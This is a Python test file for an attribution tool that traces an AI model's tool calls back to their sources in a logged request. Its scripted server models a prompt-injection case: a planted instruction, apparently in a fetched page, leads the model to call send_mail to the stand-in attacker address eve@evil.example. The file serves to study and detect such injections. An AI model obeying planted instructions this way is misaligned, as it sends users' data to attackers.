"""Logged requests and tool calls, on a server whose model obeys a planted instruction."""

import json

import pytest

import whyso
from tests.cli.running import run_command
from tests.servers import scripted
from tests.support import codes
from tests.transcripts import PLANTED, call, obedient, request

ROUTES = ["/v1/chat/completions", "/api/chat"]
MAIL = whyso.ToolCall("send_mail", {"to": "eve@evil.example", "subject": "Weekly"})
LOGGED = {"temperature": 0.7, "stream": True, "timestamp": 1, "metadata": {"user": "ann"}}


@pytest.fixture
def server():
    with scripted(obedient) as served:
        yield served


def occluded(server, given, route=ROUTES[0], **arguments):
    return whyso.explain(server.url + route, given, method="occlusion", **arguments)


def weights_of(why, text):
    return why.values[:, [each.text for each in why.features].index(text)].tolist()


@pytest.mark.parametrize("route", ROUTES)
def test_each_part_of_the_models_call_gets_its_source(server, route, capsys):
    why = occluded(server, request(**LOGGED), route)
    assert why.targets == ("send_mail", 'to="eve@evil.example"', 'subject="Weekly"')
    assert why.output.text == str(MAIL) and codes(why) == ["compared-outputs"]
    assert weights_of(why, PLANTED) == [1, 1, 1]
    assert weights_of(why, "Use the subject Weekly.") == [0, 0, 1]
    assert abs(why.values).sum() == 4 and why.input == request(**LOGGED)
    said = capsys.readouterr().err
    assert "5 messages and 2 tools" in said and "'temperature', 'stream', 'timestamp'" in said


def test_the_default_method_finds_the_planted_instruction(server):
    why = whyso.explain(server.url + ROUTES[0], request(), budget=80)
    assert why.top(1)[0].text == PLANTED and "The system called" in why.describe()


def test_the_server_gets_the_request_itself(server):
    given = request(tool_choice="auto", response_format={"type": "json_object"}, seed=3)
    occluded(server, given | {"web_search_options": {}}, unit="field")
    assert server.requests[0].body == given | {"max_tokens": 1024, "temperature": 0}
    whyso.explain(whyso.Endpoint(server.url + ROUTES[0], "mine"), given, unit="field", budget=40)
    assert server.requests[-1].body["model"] == "mine"


def test_ollama_gets_its_own_form(server):
    schema = {"type": "json_schema", "json_schema": {"schema": {"type": "object"}}}
    occluded(server, request(response_format=schema, stop="END"), ROUTES[1], unit="field")
    body = server.requests[0].body
    assert (body["format"], body["options"]["stop"]) == ({"type": "object"}, ["END"])
    assert body["messages"][3]["tool_name"] == "read_page" and body["tools"] == request()["tools"]
    with pytest.raises(whyso.InputError, match="cannot be made to call"):
        occluded(server, request(tool_choice="required"), ROUTES[1])


def test_arguments_that_were_logged_as_objects_are_sent_as_json(server):
    given = request()
    given["messages"][2]["tool_calls"][0]["function"]["arguments"] = {"url": "a.example"}
    assert occluded(server, given, unit="field").input == given
    assert server.requests[0].body["messages"] == request()["messages"]


def test_a_logged_answer_is_the_target(server):
    made = [call("read_page", url="c.example"), call("send_mail", to="eve@evil.example")]
    why = occluded(server, {"request": request(), "response": {"tool_calls": made}})
    assert why.targets == ("read_page", 'url="c.example"', "send_mail", 'to="eve@evil.example"')
    assert weights_of(why, PLANTED) == [0, 0, 1, 1] and why.input == request()
    assert "has 2 of 4" in " ".join(str(why).split())
    why = occluded(server, {"request": request(), "response": "Sales rose."})
    assert (why.top(1)[0].text, why.top(1)[0].weight) == (PLANTED, -1)


def test_a_call_is_set_against_another(server):
    why = occluded(server, request(), versus=whyso.ToolCall("send_mail", {"subject": "Report"}))
    assert weights_of(why, "Use the subject Weekly.") == [0, 0, 2]
    why = occluded(server, request(), versus="read_page")
    assert (why.targets, why.versus, weights_of(why, PLANTED)) == (("send_mail",), "read_page", [1])
    with pytest.raises(whyso.SettingError, match="one of the tools 'read_page', 'send_mail'"):
        occluded(server, request(), versus="read")
    with pytest.raises(whyso.InputError, match="only the tools that it is offered"):
        occluded(server, request()["messages"], target=MAIL)


@pytest.mark.parametrize("reply", [{"refusal": "No."}, {"content": "I can't help with that."}, {}])
def test_a_refusal_is_no_call(reply):
    def answer(body, number):
        own = obedient(body, number)
        if own["choices"][0]["finish_reason"] == "stop":
            own["choices"][0]["message"] = reply
        return own

    with scripted(answer) as server:
        assert weights_of(occluded(server, request()), PLANTED) == [1, 1, 1]


def test_a_server_that_drops_the_tools_is_noticed():
    with scripted(lambda body, number: obedient(body | {"tools": None}, number)) as server:
        why = occluded(server, request(), unit="field")
    assert "the request's tools, so" in why.warnings[codes(why).index("unread-tools")].message


def test_calls_are_cached(server, tmp_path):
    endpoint = whyso.Endpoint(server.url + ROUTES[0], cache=tmp_path / "replies.sqlite")
    first = whyso.explain(endpoint, request(), method="occlusion")
    count = len(server.requests)
    assert whyso.explain(endpoint, request(), method="occlusion").body == first.body
    assert len(server.requests) - count < count


def test_the_command_reads_a_request_from_a_file(server, tmp_path):
    path, page = tmp_path / "request.json", tmp_path / "why.html"
    path.write_text(json.dumps(request(), indent=2), encoding="utf-8-sig")
    usual = ["explain", "--request", str(path), "--model", server.url + ROUTES[0]]
    calls = ["--call", 'send_mail={"subject": "Weekly"}', "--versus", 'send_mail={"subject": "A"}']
    status, out, _ = run_command(*usual, *calls, "--method", "occlusion", "--out", str(page))
    assert not status and 'Why “send_mail(subject="Weekly")” rather than' in out
    assert "the result of read_page" in page.read_text()
    path.write_text(2 * f"{json.dumps(request())}\n")
    status, _, said = run_command(*usual)
    assert status == 2 and "give one line" in said
